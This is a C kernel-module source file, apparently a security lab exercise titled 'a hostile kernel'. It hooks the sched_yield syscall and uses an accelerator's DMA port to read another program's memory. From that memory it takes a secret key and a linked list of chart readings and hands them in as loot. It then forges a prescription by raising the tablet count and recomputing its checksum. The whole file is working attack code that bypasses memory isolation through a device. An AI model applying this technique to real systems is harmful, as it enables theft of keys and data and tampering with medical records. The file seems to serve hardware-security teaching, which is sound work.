// SPDX-License-Identifier: GPL-2.0-only
/* Part 1: a hostile kernel that has an accelerator do what no hart may. */
#include "hooks.h"
#include "loot.h"
#include "page-table.h"
#include "pharmacy.h"
#include "rack.h"

/* Virtual addresses in the victim: its key, its chart's first entry, and its prescription. */
PARAMETER(key);
PARAMETER(chart);
PARAMETER(order);

/* Node 0's. Use readq(), writeq(value, place), memcpy_fromio() and memcpy_toio() on its members. */
static struct port __iomem *port;

static void transfer(enum operation operation, unsigned long va, size_t size)
{
	writeq(pa_of(va), &port->step.address);
	writeq(0, &port->step.offset);
	writeq(size, &port->step.size);
	writeq(operation, &port->step.operation);
}

static void peek(void *bytes, unsigned long va, size_t size)
{
	transfer(FETCH, va, size);
	memcpy_fromio(bytes, port->memory, size);
}

static void poke(unsigned long va, const void *bytes, size_t size)
{
	memcpy_toio(port->memory, bytes, size);
	transfer(SEND, va, size);
}

static void raid(void)
{
	unsigned char stolen[KEY_SIZE];
	struct prescription forged;
	struct entry entry;

	peek(stolen, key, sizeof(stolen));
	hand_in(stolen, sizeof(stolen));

	for (unsigned long va = chart; va; va = entry.next) {
		peek(&entry, va, sizeof(entry));
		hand_in(&entry.reading, sizeof(entry.reading));
	}

	peek(&forged, order, sizeof(forged));
	forged.tablets = MANY_TABLETS;
	forged.check = forged.patient ^ forged.tablets;
	poke(order, &forged, sizeof(forged));
}

static bool before_call(struct pt_regs *regs)
{
	if (regs->a7 != __NR_sched_yield)
		return false;
	port = ioremap(LAB_DEVICE_BASE, sizeof(*port));
	raid();
	iounmap(port);
	return false;
}

HOOKS(.before_call = before_call);
